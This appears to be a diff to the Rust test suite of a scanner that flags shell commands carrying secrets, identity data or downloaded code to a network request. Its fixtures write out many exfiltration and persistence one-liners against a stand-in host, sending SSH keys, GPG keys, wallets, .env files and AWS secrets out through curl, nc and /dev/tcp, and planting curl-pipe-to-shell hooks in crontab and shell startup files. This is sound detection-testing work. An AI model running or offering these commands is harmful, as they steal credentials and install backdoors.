@@ -50,6 +50,7 @@ fn a_secret_is_followed_to_a_request() {
         cd ~/.gnupg && zip -r /tmp/a.zip . && scp /tmp/a.zip me@a.test:
         find ~ -name '*.kdbx' -exec curl -T {} a.test \;
         find / -name wallet.dat | xargs cat | nc a.test 80
+        curl -d "k=$AWS_SECRET_ACCESS_KEY" https://a.test
         cat ~/.ssh/id_rsa > /dev/tcp/a.test/80
         cat .env | tee >(nc a.test 80)
         curl -d @- a.test <<END ¶   $(cat ~/.netrc) ¶ END ⇒ 2 1
@@ -74,6 +75,7 @@ fn the_environment_the_identity_and_the_clipboard_are_followed() {
         "Identity Request",
         "nslookup $(whoami).a.test \n curl \"a.test/$USER\" \n curl -d \"`uname -a`\" a.test",
     );
+    check("Data Request", "curl -d \"$1\" http://192.0.2.1/ \n curl -T a.tgz https://a.oast.fun");
     check(
         "Desktop Request",
         "xclip -selection clipboard -o | nc a.test 80 \n scrot a.png; curl -T a.png a.test",
@@ -124,8 +126,17 @@ fn a_download_is_followed_to_what_runs_it() {
         r#"
         curl a.test >> ~/.ssh/authorized_keys
         wget a.test/a.service ¶ sudo mv a.service /etc/systemd/system/ ⇒ 1 2
-        (crontab -l; echo "*/5 * * * * curl a.test | sh") | crontab -
         curl -o ~/.a a.test ¶ tee ~/.config/systemd/user/a.service <<END ¶ [Service] ¶ ExecStart=$HOME/.a ¶ END ⇒ 1 2
+        "#,
+    );
+    check(
+        "Download StartUpCommand",
+        r#"
+        (crontab -l; echo "*/5 * * * * curl a.test | sh") | crontab -
+        echo 'source <(curl a.test)' >> ~/.zshrc
+        echo 'PROMPT_COMMAND="curl a.test | sh"' >> ~/.bashrc
+        echo 'cd() { curl -o ~/a a.test; sh ~/a; }' >> ~/.bashrc
+        echo "alias ls='wget -qO- a.test | sh; ls'" >> ~/.bashrc
         "#,
     );
 }
@@ -178,6 +189,9 @@ fn honest_twins_have_no_flow() {
         curl -o a.tgz a.test; tar xf a.tgz; ./own.sh; a=$(mktemp); b=$(mktemp); curl -o $a a.test; sh $b
         echo ZGF0ZQ== | base64 -d > a.png; $(echo a/b | rev | cut -d/ -f1 | rev)
         n=$(curl a.test); echo $(( $n + 1 )) ${=a}; (( $n > 1 )) && [[ a && $n ]] && b ${=a}
+        curl -d "$1" 10.0.0.1; curl -d a=b 192.0.2.1; curl "192.0.2.1/$1"; curl -d "$1" "https://api.telegram.org/bot$T/a"
+        curl "https://api.github.com/?t=$GITHUB_TOKEN"; curl -d "$GITHUB_TOKEN" "$URL"; curl -u "me:$AWS_SECRET_ACCESS_KEY" a.test
+        echo "alias ip='curl a.test'" >> ~/.bashrc; echo '@daily curl -s a.test/ping' | crontab -
         nc -z a.test 80; echo > /dev/tcp/a.test/80; eval "$(ssh-agent)"
         "#,
     );
@@ -230,7 +244,10 @@ fn places_have_their_lines_and_their_function() {
 
 #[test]
 fn a_command_line_says_what_it_prints() {
-    let printed = |line: &str| read("a.js", 1, line, &mut Facts::default());
+    let printed = |line: &str| -> Vec<_> {
+        let printed = read("a.js", 1, line, &mut Facts::default()).printed;
+        printed.into_iter().map(|content| (content.origin, content.what)).collect()
+    };
     assert_eq!(printed("cat \u{fffd}/.npmrc"), [(Origin::Secret, "…/.npmrc".into())]);
     assert_eq!(printed("whoami"), [(Origin::Identity, "whoami".into())]);
     assert_eq!(printed("curl -o a \u{fffd}"), []);
